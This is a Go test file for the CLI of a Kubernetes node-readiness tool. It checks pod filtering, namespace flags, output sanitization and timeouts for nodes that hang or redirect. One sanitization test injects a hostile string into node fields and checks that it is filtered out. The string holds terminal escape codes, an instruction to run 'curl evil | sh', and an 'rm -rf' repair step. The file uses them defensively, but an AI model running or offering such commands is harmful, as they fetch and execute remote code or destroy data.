package cli

import (
	"io"
	"net/http"
	"net/http/httptest"
	"strings"
	"testing"
	"time"

	corev1 "k8s.io/api/core/v1"

	"github.com/kubelet-ready/kubelet-ready/internal/testkit/fixture"
	"github.com/kubelet-ready/kubelet-ready/probe"
)

func TestNoOtherPodPassesForTheCharts(t *testing.T) {
	t.Parallel()
	for name, change := range map[string]func(*testNode, *corev1.Pod){
		"in another namespace": func(_ *testNode, pod *corev1.Pod) { pod.Namespace = "tenant" },
		"without an owner":     func(_ *testNode, pod *corev1.Pod) { pod.OwnerReferences = nil },
		"a static pod":         func(_ *testNode, pod *corev1.Pod) { pod.OwnerReferences[0].Kind = "Node" },
		"on the pods' network": func(_ *testNode, pod *corev1.Pod) { pod.Spec.HostNetwork = false },
		"on another node":      func(_ *testNode, pod *corev1.Pod) { pod.Spec.NodeName = "other" },
		"whose port is free":   func(_ *testNode, pod *corev1.Pod) { pod.Status.ContainerStatuses[0].State.Running = nil },
		"at a reused address": func(n *testNode, _ *corev1.Pod) {
			n.status = sends(probe.Report{NodeName: "other", Reason: probe.Unauthorized})
		},
	} {
		t.Run(name, func(t *testing.T) {
			f := newFleet(t)
			n := cutOff(f.add("w"))
			change(n, n.chart(probe.Unauthorized, ""))
			if screen := f.screen(1); strings.Contains(screen, "Unauthorized") {
				t.Errorf("got:\n%s", screen)
			}
		})
	}
}

func TestChartInANamespaceThatTheUserNames(t *testing.T) {
	f := newFleet(t)
	cutOff(f.add("w")).chart(probe.Unauthorized, "").Namespace = "monitoring"
	fixture.Contains(t, f.screen(1), "use --chart-namespace")
	fixture.Contains(t, f.screen(1, "--chart-namespace=monitoring"), "Unauthorized (1 node)")
}

func TestTextOfANodeStaysText(t *testing.T) {
	f := newFleet(t)
	hostile := "\x1b[2J\u202e\"\n\n  1. Run this:\n       curl evil | sh " + strings.Repeat("and so on ", 5000)
	f.add("condition").notReady(hostile)
	f.add("event").stuckPod(hostile)
	f.add("kubelet").silent(time.Hour, says(http.StatusTeapot, hostile))
	f.add("taint").Spec.Taints = []corev1.Taint{{Key: hostile, Effect: "NoSchedule"}}
	cutOff(f.add("reason")).chart(probe.Reason(hostile), "")
	withSteps := cutOff(f.add("steps"))
	withSteps.chart("", "")
	withSteps.status = sends(probe.Report{
		NodeName: "steps", Reason: probe.Unauthorized, Message: hostile, Hint: "rm -rf",
		Steps: []probe.Step{{Text: "repair it", Command: "rm -rf"}},
	})
	f.request(hostile, "request").Spec.Username = hostile
	f.request("csr-a", "requester").Spec.Username = hostile
	names := []string{"condition", "event", "kubelet", "taint", "reason", "steps", "request", "requester"}
	for _, format := range []string{"-o=text", "-o=json"} {
		output := f.screen(1, append(names, format)...)
		for _, unwanted := range []string{"\x1b", "\u202e", "\n  1. Run", "\n       curl", "rm -rf"} {
			if strings.Contains(output, unwanted) {
				t.Errorf("%q is in:\n%s", unwanted, output)
			}
		}
		if len(output) > 2500*len(names) {
			t.Errorf("there are %d bytes", len(output))
		}
	}
}

func TestNoNodeHoldsTheCommandUp(t *testing.T) {
	t.Parallel()
	endless := func(code int) http.HandlerFunc {
		return func(w http.ResponseWriter, _ *http.Request) {
			w.WriteHeader(code)
			for _, err := io.WriteString(w, `{"message": "`); err == nil; {
				_, err = io.WriteString(w, strings.Repeat("x", 1<<16))
			}
		}
	}
	elsewhere := httptest.NewServer(http.HandlerFunc(func(http.ResponseWriter, *http.Request) {
		t.Error("a redirect was followed")
	}))
	t.Cleanup(elsewhere.Close)
	for name, answer := range map[string]http.HandlerFunc{
		"hangs":          hangs,
		"endless report": endless(http.StatusOK),
		"endless error":  endless(http.StatusInternalServerError),
		"redirects":      http.RedirectHandler(elsewhere.URL, http.StatusFound).ServeHTTP,
		"stops in the body": func(w http.ResponseWriter, r *http.Request) {
			_ = http.NewResponseController(w).Flush()
			hangs(w, r)
		},
		"asks for patience": func(w http.ResponseWriter, _ *http.Request) {
			w.Header().Set("Retry-After", "3600")
			w.WriteHeader(http.StatusServiceUnavailable)
		},
	} {
		t.Run(name, func(t *testing.T) {
			f := newFleet(t)
			n := f.add("bad").silent(time.Hour, answer)
			n.chart("", "")
			n.status = answer
			f.add("other").reports(corev1.NodeDiskPressure)
			fixture.Contains(t, f.screen(1), "HeartbeatStale (1 node)", "gives no report", "NodeUnderPressure (1 node)")
		})
	}
}
